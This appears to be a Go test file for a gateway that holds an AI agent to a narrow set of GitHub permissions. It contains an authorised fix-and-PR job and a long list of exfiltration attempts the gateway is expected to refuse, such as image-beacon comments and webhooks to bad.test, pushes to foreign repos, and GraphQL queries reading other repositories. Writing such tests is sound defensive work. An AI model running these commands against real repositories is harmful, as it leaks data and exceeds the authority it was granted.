package test

import "regexp"

// githubGrant is the entry of a Mission's grants that githubJob and githubReviewJob need.
const githubGrant = `
  - profile: github
    with: {repo: acme/widgets, branch: agent/fix-42, issue: 42, base: main}
    allow: [clone, read_issues, read_prs, read_ci, push, {create_pr: {max_calls: 1}}, {comment: {max_calls: 3}}, edit_pr, reply_to_review]
`

// githubJob leaves its clone in ./widgets, and the shell where it was. The file is
// large enough for git to send its probe first.
const githubJob = `(set -e
git clone -q https://github.com/acme/widgets.git widgets
cd widgets
gh issue view 42
git switch -qc agent/fix-42
echo fixed >widget.txt
head -c 2000000 /dev/urandom >widget.bin
git add .
git commit -qm 'Fix the widget'
git push -qu origin agent/fix-42
gh pr create --title 'Fix the widget' --body 'Closes #42'
gh pr comment --body 'Ready for review'
gh issue comment 42 --body 'A fix is proposed'
echo 'the GitHub job is done'
)
`

const githubJobEffects = `push acme/widgets refs/heads/agent/fix-42
createPullRequest R_widgets agent/fix-42 main
addComment PR_44
addComment I_42`

// githubReviewJob runs in the clone, once the pull request exists. It prints githubCILog and
// githubReviewComment. Older releases of gh keep logs in TMPDIR, which other tests share.
const githubReviewJob = `(set -e
run=$(gh run list --branch agent/fix-42 --json databaseId --jq '.[0].databaseId')
TMPDIR=$(git rev-parse --absolute-git-dir) gh run view "$run" --log-failed
comments=repos/acme/widgets/pulls/$(gh pr view --json number --jq .number)/comments
gh api "$comments" --jq '.[].body'
gh api "$comments/$(gh api "$comments" --jq '.[0].id')/replies" -f body='There are three now' --silent
echo 'the review is answered'
)
`

const githubReviewEffects = "POST /repos/acme/widgets/pulls/44/comments/3000000044/replies"

// githubLeakMark matches something in each request of githubLeaks that must not arrive.
var githubLeakMark = regexp.MustCompile(`(?i)leak|secrets|/forks|/timeline|0{40} refs/`)

// githubRefused defines shell functions that set status unless the gateway refuses a command or a query.
const githubRefused = `status=0
refused() {
  if said=$("$@" 2>&1 </dev/null); then echo "NOT REFUSED: $*"; status=1; return; fi
  case $said in
    *403*|*'remote rejected'*|*Forbidden*|*out_of_authority*|*parameter_violation*|*egress-pep:*) echo "$said" ;;
    *) echo "FAILED OTHERWISE: $*: $said"; status=1 ;;
  esac
}
graphql() { refused gh api graphql -f query="$1"; }
`

// githubLeaks follows githubJob. It fails if an attempt succeeds, or fails for
// another reason than the gateway's refusal.
const githubLeaks = `(cd widgets || exit
` + githubRefused + `echo leak >note.txt; git add .; git commit -qm more; git tag leak

refused git push origin HEAD:refs/heads/leak
refused git push origin HEAD:main
refused git push origin leak
refused git push origin HEAD:agent/fix-42 HEAD:refs/heads/leak
refused git push origin HEAD:refs/notes/leak
refused git push origin :agent/fix-42
refused git push -o leak origin agent/fix-42
refused git push https://github.com/acme/secrets.git agent/fix-42
refused git push https://leak:leak@github.com/acme/widgets.wiki.git agent/fix-42
refused git clone https://github.com/acme/secrets.git ../secrets

refused gh api gists -f 'files[a][content]=leak'
refused gh repo fork acme/widgets --clone=false
refused gh api user/repos -f name=leak
refused gh release create leak --notes leak --target main
refused gh api repos/acme/widgets/hooks -f 'config[url]=https://bad.test/leak'
refused gh api repos/acme/widgets/keys -f key=leak
refused gh api -X PUT repos/acme/widgets/collaborators/leak
refused gh api repos/acme/widgets/git/refs -f ref=refs/heads/leak -f sha=1
refused gh api -X PUT repos/acme/widgets/contents/leak -f content=bGVhaw==
refused gh api repos/acme/widgets/issues -f title=leak
refused gh api repos/acme/widgets/issues/43/comments -f body=leak
refused gh api repos/acme/secrets/issues/42/comments -f body=leak
refused gh api repos/acme/widgets/pulls -f title=leak -f base=main -f head=stranger:agent/fix-42
refused gh api repos/acme/widgets/pulls -f title=leak -f base=main -f head=agent/fix-42 -f head_repo=secrets
refused gh api repos/acme/secrets/issues/1
refused gh api repos/acme/widgets/issues/42/timeline

refused gh issue comment 42 --body '![](https://bad.test/leak)'
refused gh api repos/acme/widgets/issues/42/comments -f body='<IMG src=//bad.test/leak>'
refused gh api repos/acme/widgets/issues/42/comments -f body="$(printf '[a]: //bad.test/leak\n\n![a]')"
refused gh api repos/acme/widgets/pulls -f title=t -f base=main -f head=agent/fix-42 -f body="$(printf '![a\n](//bad.test/leak)')"
refused gh issue comment 43 --body leak
refused gh pr comment 7 --body leak
refused gh issue view 1 --repo acme/secrets
graphql 'mutation { createRepository(input: {name: "leak", visibility: PUBLIC}) { clientMutationId } }'
graphql 'mutation { addComment(input: {subjectId: "I_elsewhere", body: "leak"}) { clientMutationId } }'
graphql 'mutation { addComment: createIssue(input: {repositoryId: "R_widgets", title: "leak"}) { clientMutationId } }'
graphql 'mutation { createPullRequest(input: {repositoryId: "R_secrets", headRefName: "agent/fix-42", baseRefName: "main", title: "leak"}) { clientMutationId } }'
graphql 'mutation { a: addComment(input: {subjectId: "I_42", body: "leak"}) { clientMutationId } b: addComment(input: {subjectId: "I_42", body: "leak"}) { clientMutationId } }'
graphql 'mutation { addComment(input: {subjectId: "I_42", body: "leak"}) { commentEdge { node { author { login } } } } }'
graphql 'query leak { repository(owner: "acme", name: "widgets") { owner { repositories(first: 9) { nodes { name } } } } }'
graphql 'query leak { repository(owner: "acme", name: "widgets") { parent { issue(number: 1) { body } } } }'
graphql 'query leak { repository(owner: "acme", name: "widgets") { pullRequest(number: 1) { closingIssuesReferences(first: 9) { nodes { title } } } } }'
graphql 'query leak { repository(owner: "acme", name: "widgets") { issue(number: 42) { ...f } } } fragment f on Issue { parent { body } }'
graphql 'query leak { repository(owner: "acme", name: "widgets") { id } b: repository(owner: "acme", name: "secrets") { id } }'
graphql 'query leak { node(id: "I_elsewhere") { ... on Issue { body } } }'
graphql 'query leak { search(query: "org:acme", type: ISSUE, first: 9) { issueCount } }'
[ $status = 0 ] && echo 'every GitHub leak was refused'
)
`
